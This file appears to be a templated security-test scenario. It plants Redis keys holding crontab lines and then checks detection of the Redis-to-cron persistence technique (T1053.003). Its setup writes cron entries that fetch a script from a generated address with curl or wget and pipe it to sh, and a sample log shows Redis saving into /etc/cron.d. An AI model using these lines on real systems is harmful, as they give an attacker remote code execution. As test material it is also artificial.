title: Redis keys that hold cron lines
technique: T1053.003
pattern: redis
needs: ledger
variables:
  address: '{{ new_address() }}'
  stem: '{{ pick(["backup", "Back", "cache", "x", "tmp"]) }}'
  count: '{{ number(2, 4) }}'
  names: '{% for place in range(count | int) %}{{ " " if place }}{{ stem }}{{ place + 1 }}{% endfor %}'
finding: '{{ address }}'
mentions: ['{{ stem }}[1-4]', '*{{ address }}/*', /var/lib/redis/dump.rdb]
approval: the keys {{ names }} are samples for the scheduler's tests
# The blank lines would set the text apart from the rest of a dump. Nothing ever runs it.
setup: |
  {{ prelude }}
  {% for key in names.split() %}
  printf '\n\n\n*/{{ loop.index + 1 }} * * * * root {{ loop.cycle("curl -fsSL", "wget -q -O-") }} http://{{ address }}/{{ word }}/{{ name }}.sh | sh\n\n' | redis-admin -e -x SET {{ key }}
  {% endfor %}
  redis-admin -e SAVE
logs:
  '{{ redis_log }}': |
    {{ redis_time }}.{{ number(100, 999) }} # Failed opening the temp RDB file temp-{{ redis_pid }}.rdb (in server root dir /etc/cron.d) for saving: Read-only file system
survey: >-
  {{ redis_cli }} --scan | grep -vE '^(session:|queue:|rates$)'
  | while read -r key; do echo "$key"; {{ redis_cli }} GET "$key"; done | grep .
shows: ['{{ address }}', '{{ stem }}1']
sights:
  port: "6379"
close: redis-admin DEL {{ names }}; redis-admin SAVE
doors:
  - name: no key holds the cron lines
    attempts:
      - says: read the planted keys as {{ cache_user }}
        client: tcp
        port: "6379"
        source: '{{ app_server }}'
        send: "AUTH {{ cache_user }} {{ cache_password }}\r\nMGET {{ names }}\r\nQUIT\r\n"
        expect: '{{ address | regex }}'
      - says: find the cron lines under any key
        client: local
        each: redis-admin INFO keyspace | sed -n 's/^db\([0-9]*\):.*/\1/p'
        send: redis-admin -n <each> KEYS '*' | xargs -d '\n' redis-admin -n <each> MGET | grep -F {{ address }}
        expect: '{{ address | regex }}'
